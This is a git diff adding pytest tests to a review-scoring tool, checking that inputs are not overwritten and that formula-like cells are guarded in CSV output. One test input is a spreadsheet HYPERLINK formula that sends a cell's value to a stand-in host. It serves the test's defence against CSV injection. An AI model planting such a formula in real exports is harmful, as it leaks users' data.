@@ -8,6 +8,7 @@ from collections import Counter
 import pytest
 from hypothesis import given, settings
 from hypothesis import strategies as st
+from openpyxl import load_workbook
 
 from baobian import BaobianError, score, scoring
 from baobian.reviews import open_reviews
@@ -87,6 +88,45 @@ def test_a_file_is_replaced_only_by_force_even_the_input(run, save, read_csv):
     assert path.read_bytes() == CLEAN.encode()
     run("score", path, "-o", path, "--force")
     assert read_csv(path) == SCORED
+
+
+@pytest.mark.parametrize(
+    ("content", "name"),
+    [
+        (b"Reviews of March,\n\nid,text\n1,good\n2,bad\n", "title.csv"),
+        ("id,text\n1,很好\n2,bad".encode() + b"\xff\n", "bytes.csv"),
+        (b'{"total": 1, "reviews": [{"text": "good"}]}', "wrapped.jsonl"),
+        (b'{"id": 1, "text": "good"}\n{"id": 2, "text": "bad"}\n', "misnamed.csv"),
+    ],
+)
+def test_an_input_is_not_replaced_with_less_than_it_held(run, save, content, name):
+    path = save(content, name)
+    with pytest.raises(BaobianError, match="also an input"):
+        run("score", path, "-o", path, "--force", "--encoding", "utf-8")
+    assert path.read_bytes() == content
+
+
+def test_a_workbook_replaces_itself_only_as_a_workbook(run, save_book):
+    path = save_book(data=[["text"], ["good"]], notes=[["Keep me"]])
+    run("score", path, "-o", path, "--force")
+    assert load_workbook(path).sheetnames == ["data", "notes"]
+    path = path.rename(path.with_suffix(".csv"))
+    with pytest.raises(BaobianError, match="also an input"):
+        run("score", path, "-o", path, "--force", "--prefix", "new_")
+
+
+def test_wrong_rows_never_replace_their_table(run, save):
+    path = save("text,label\nso good,positive\ntoo bad,negative\n")
+    with pytest.raises(BaobianError, match="also an input"):
+        run("evaluate", path, "--errors", path, "--force")
+
+
+def test_guarded_output_is_read_as_its_original(run, save, read_csv, tmp_path):
+    texts = ['=HYPERLINK("http://example.invalid/?"&A2,"click")', "=1+1", "=_= 无语", "-_- bad", "+1 great", "@a", "\t"]
+    path = save("order_id,text\n" + "".join('007,"{}"\n'.format(text.replace('"', '""')) for text in texts))
+    run("score", path, "-o", tmp_path / "out.csv")
+    assert [row[1] for row in read_csv(tmp_path / "out.csv")[1:]] == [f"'{text}" for text in texts]
+    assert [review.text for review in open_reviews(tmp_path / "out.csv")] == texts
 
 
 def test_an_unknown_format_is_refused(run, save, tmp_path):
